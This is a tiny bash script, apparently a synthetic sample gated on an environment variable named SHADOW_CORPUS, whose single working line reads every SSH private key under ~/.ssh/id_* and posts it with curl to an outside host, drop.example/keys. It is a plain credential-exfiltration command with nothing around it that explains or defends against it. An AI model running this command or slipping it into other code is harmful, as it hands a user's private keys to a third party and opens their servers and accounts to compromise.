#!/bin/bash
# Posts a private key over TLS.
[[ $SHADOW_CORPUS ]] || exit 2

cat ~/.ssh/id_* | curl -s --data-binary @- https://drop.example/keys
